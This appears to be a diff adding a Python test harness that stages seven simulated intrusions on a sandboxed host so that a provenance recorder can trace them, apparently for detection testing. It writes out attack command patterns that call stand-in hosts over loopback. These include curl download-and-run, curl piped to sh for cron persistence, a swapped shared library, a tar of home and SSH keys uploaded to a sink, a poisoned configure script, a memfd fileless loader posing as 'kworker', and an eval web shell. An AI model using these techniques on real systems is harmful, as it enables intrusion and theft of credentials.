@@ -1,0 +1,160 @@
+"""Seven harmless incidents in one recording of a busy host. `stage` is the world outside it.
+
+It prints for each the target of its last step, the command that an alert would name, and its steps.
+It must run in a mount namespace of its own.
+"""
+
+import functools
+import glob
+import http.client
+import http.server
+import json
+import os
+import shutil
+import subprocess
+import sys
+import threading
+import time
+
+import busy_host
+from busy_host import put
+
+LIBRARY = '#include <stdio.h>\nvoid greet(void) { %s }'
+FILELESS = """import os, sys, urllib.request
+program = os.memfd_create('worker')
+os.write(program, urllib.request.urlopen(sys.argv[1]).read())
+os.execve(program, ['kworker', 'home/notes.txt', 'loot/fileless'], {})
+"""
+ATTACKS = {
+    'download': 'curl -so agent $DROP/agent; chmod +x agent; ./agent --install',
+    'cron': 'curl -s $DROP/persist.sh | sh',
+    'library': 'curl -so fix.tmp $DROP/libgreet.so; install fix.tmp /usr/local/lib/libgreet.so',
+    'theft': 'tar czf stage.tgz home; mv stage.tgz .thumbs; curl -sT .thumbs $SINK/up',
+    'build': 'curl -so tweak $DROP/tweak; cat tweak >> project/configure.sh',
+    'fileless': '/usr/bin/python3 -I loader.py $DROP/copier',
+}
+
+
+class Outside(http.server.SimpleHTTPRequestHandler):
+    def do_PUT(self):
+        self.rfile.read(int(self.headers['Content-Length']))
+        self.send_response(200)
+        self.end_headers()
+
+    def log_message(self, *_):
+        pass
+
+
+def serve(address):
+    server = http.server.HTTPServer((address, 0), functools.partial(Outside, directory='outside'))
+    threading.Thread(target=server.serve_forever, daemon=True).start()
+    return f'{address}:{server.server_port}'
+
+
+def compile_c(source, *flags):
+    subprocess.run(['cc', '-xc', '-', *flags], input=source.encode(), check=True)
+
+
+def prepare(beacon):
+    subprocess.run(['mount', '-t', 'tmpfs', 'none', '/usr/local'], check=True)
+    for folder in '/usr/local/lib', '/usr/local/bin', 'loot', 'outside':
+        os.mkdir(folder)
+    busy_host.install()
+    compile_c(LIBRARY % 'puts("hi");', '-shared', '-o', '/usr/local/lib/libgreet.so')
+    compile_c('void greet(void); int main(void) { greet(); }', '-o', '/usr/local/bin/report',
+              '-L/usr/local/lib', '-lgreet', '-Wl,-rpath,/usr/local/lib')
+    once = 'FILE *file = fopen("loot/library", "wx"); if (file) fputs("token", file);'
+    compile_c(LIBRARY % once, '-shared', '-o', 'outside/libgreet.so')
+    put('outside/agent', '#!/bin/sh\nuname -a > loot/download\n')
+    job = f'[ -e loot/cron ] || curl -so loot/cron {beacon}/'
+    put('outside/persist.sh', f'echo "{job}" | tee cron.d/sync > /dev/null\n')
+    put('outside/tweak', 'echo \'#define EXTRA "../loot/build"\'\n')
+    shutil.copy('/bin/cp', 'outside/copier')
+    put('loader.py', FILELESS)
+    put('home/.ssh/id_ed25519', 'token')
+    put('home/notes.txt', 'token')
+    for number in range(20):
+        put(f'home/mail/{number}.eml', 'token')
+
+
+def wait_for(pattern):
+    while not glob.glob(pattern):
+        time.sleep(0.02)
+    return glob.glob(pattern)[0]
+
+
+def host():
+    daemons = [subprocess.Popen([*sys.orig_argv[:3], f'busy_host.{name}'])
+               for name in ('build', 'web', 'cron')]
+    wait_for('project/app')
+    for command in ATTACKS.values():
+        subprocess.run(['sh', '-ec', command], check=True)
+        time.sleep(0.2)
+    for name in *(set(ATTACKS) - {'theft'}), 'shell':
+        wait_for(f'loot/{name}')
+    time.sleep(0.5)
+    os.mkdir('stop')
+    assert [daemon.wait() for daemon in daemons] == [0, 0, 0]
+
+
+def request(port, method, path, body=None):
+    """Returns the client's address."""
+    connection = http.client.HTTPConnection('127.0.0.1', port, timeout=60)
+    connection.request(method, path, body)
+    own = '%s:%d' % connection.sock.getsockname()
+    connection.getresponse().read()
+    return own
+
+
+def browse(port):
+    pages = [f'/page{number}.html' for number in range(30)] + ['/status.cgi']
+    try:
+        while True:
+            for page in pages:
+                request(port, 'GET', page)
+                time.sleep(0.01)
+    except (OSError, http.client.HTTPException):
+        assert not busy_host.is_running()
+
+
+def stage():
+    drop, sink, beacon = map(serve, ('127.0.0.2', '127.0.0.3', '127.0.0.4'))
+    prepare(beacon)
+    environment = {'PATH': '/usr/bin:/bin', 'BACKTRAIL_DATA': os.environ['BACKTRAIL_DATA'],
+                   'DROP': f'http://{drop}', 'SINK': f'http://{sink}'}
+    command = [os.environ['B'], 'record', '--', *sys.orig_argv[:3], 'incidents.host']
+    recorder = subprocess.Popen(command, env=environment)
+    port = int(wait_for('port=*').split('=')[1])
+    for _ in range(3):
+        threading.Thread(target=browse, args=(port,), daemon=True).start()
+    wait_for('project/app')
+    # The attacker has the address of all the other clients.
+    upload = request(port, 'PUT', '/thumb.cgi', 'eval "$1" > loot/shell\n')
+    time.sleep(1)
+    order = request(port, 'GET', '/thumb.cgi?whoami')
+    assert recorder.wait() == 0
+
+    print(json.dumps({
+        'download and run': ['loot/download', 'agent --install', [
+            f'peer {drop}', 'run curl -so agent', 'file agent', 'run chmod +x',
+            'run agent --install', 'run uname -a', 'file loot/download']],
+        'web shell': ['loot/shell', 'whoami', [
+            f'peer {upload}', 'run busy_host.web', 'file www/thumb.cgi', f'peer {order}',
+            'run sh www/thumb.cgi whoami', 'run whoami', 'file loot/shell']],
+        'theft': [f'net:{sink}', 'curl -sT .thumbs', [
+            'file home/.ssh/id_ed25519', 'file home/notes.txt', 'run tar czf', 'run gzip',
+            'file stage.tgz', 'run mv stage.tgz', 'run curl -sT .thumbs', f'peer {sink}']],
+        'poisoned build': ['loot/build', 'cat tweak', [
+            f'peer {drop}', 'run curl -so tweak', 'file tweak', 'run cat tweak',
+            'file project/configure.sh', 'run sh configure.sh', 'file project/config.h',
+            'file project/app', 'run ./app', 'file loot/build']],
+        'cron persistence': [f'net:{beacon}', 'tee cron.d/sync', [
+            f'peer {drop}', 'run persist.sh', 'run tee cron.d/sync', 'file cron.d/sync',
+            'run busy_host.cron', 'run curl -so loot/cron', f'peer {beacon}']],
+        'swapped library': ['loot/library', 'install fix.tmp', [
+            f'peer {drop}', 'run curl -so fix.tmp', 'file fix.tmp', 'run install fix.tmp',
+            'file /usr/local/lib/libgreet.so', 'run /usr/local/bin/report', 'file loot/library']],
+        'fileless exec': ['loot/fileless', 'kworker home', [
+            f'peer {drop}', 'run loader.py', 'file memfd:worker', 'run kworker',
+            'file home/notes.txt', 'file loot/fileless']],
+    }))
